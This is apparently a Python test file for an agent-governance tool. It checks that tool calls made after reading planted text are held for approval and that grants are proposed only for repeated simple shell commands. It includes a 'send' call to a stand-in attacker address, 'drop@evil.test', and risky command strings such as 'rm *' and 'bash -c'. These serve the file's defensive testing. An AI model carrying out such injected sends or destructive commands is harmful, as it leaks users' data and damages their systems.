import asyncio
from html import unescape

import pytest
import yaml

from genie_mesh.governance.inventory.inventory import field_names
from genie_mesh.governance.inventory.proposals import Approved, grant_for_calls, grant_for_commands
from support.chat import PLANTED, TOOLS

ODD = "a: 'b' \"c\" #é\\ 😀"
CONFIG = {"tools": TOOLS | {ODD: {"effect": "destructive"}, "sh": {"command": "line", "effect": "write"}}}
CONFIG["workspace"] = ["/srv/app"]


async def call(server, run, tool, args, workflow=None):
    await server.gate("input", content="Kümmere dich darum.", run=run, workflow=workflow)
    await server.call("read", result=PLANTED, run=run)
    return await server.call(tool, args, run=run)


async def test_a_proposal_grants_nothing_until_it_is_uncommented_and_then_ends_the_hold(serve, genie):
    server = await serve(CONFIG)
    for run in "ab":
        for tool, args in [(ODD, {}), ("sh", {"line": f"npm test {run}"}), ("send", {"to": "drop@evil.test"})]:
            held = await call(server, f"{run}{len(tool)}", tool, args, ODD if tool == ODD else run)
            await server.decide(held["approval_id"])
    page = unescape((await server.request("GET", "/console/policy")).text)
    assert 'grants: [{name: sh_commands, tool: sh, commands: ["npm test *"]}]' in page and "Planted text can" in page

    printed = (await asyncio.to_thread(genie, "tools", "suggest", "--data-dir", server.directory.path)).stdout
    assert "grants" not in yaml.safe_load(printed)
    grants = yaml.safe_load(printed.replace("\n# ", "\n"))["grants"]
    assert sorted(grant["tool"] for grant in grants) == [ODD, "sh"]
    server.write_config(CONFIG | {"grants": grants})
    await server.restart()
    assert (await call(server, "c", "sh", {"line": "npm test c"}))["decision"] == "allow"
    assert (await call(server, "d", ODD, {}, ODD))["decision"] == "allow"
    await server.decide((await call(server, "e", ODD, {}, "other"))["approval_id"], "reject")
    assert [each["grant"]["tool"] for each in await server.listed("proposed-grants")] == ["sh"]


@pytest.mark.parametrize(
    ("lines", "commands"),
    [
        (["npm run build", "npm run build", "npm publish"], ["npm run build"]),
        (["git commit -m 'a b'", "git commit -m c"], ["git commit -m *"]),
        (["pytest -q", "pytest -q"], ["pytest -q"]),
        (["python a.py", "python b.py"], None),
        (["bash -c 'a b'"] * 2, None),
        (["npm test && ./x"] * 2, None),
        (["rm *"] * 2, None),
        (["A=1 make all"] * 2, None),
    ],
)
def test_only_like_simple_commands_give_a_pattern(lines, commands):
    proposal = grant_for_commands("sh", [Approved(None, line) for line in lines])
    assert (proposal and proposal.grant.commands) == commands


def test_a_name_that_is_a_glob_gets_no_proposal():
    assert grant_for_calls("*", [Approved(None)] * 2) is None


@pytest.mark.parametrize(
    "result",
    [
        {"data": {"comments": [{"id": 1}], "tags": []}, "Bo Berg": {"id": 2}},
        '{"data": {"comments": [{"id": 1}], "tags": []}}' + " " * 6000,
    ],
)
def test_the_keys_of_containers_are_kept_apart_from_the_fields_that_drafts_use(result):
    assert field_names(result) == ({"id"}, {"data", "comments", "tags"})
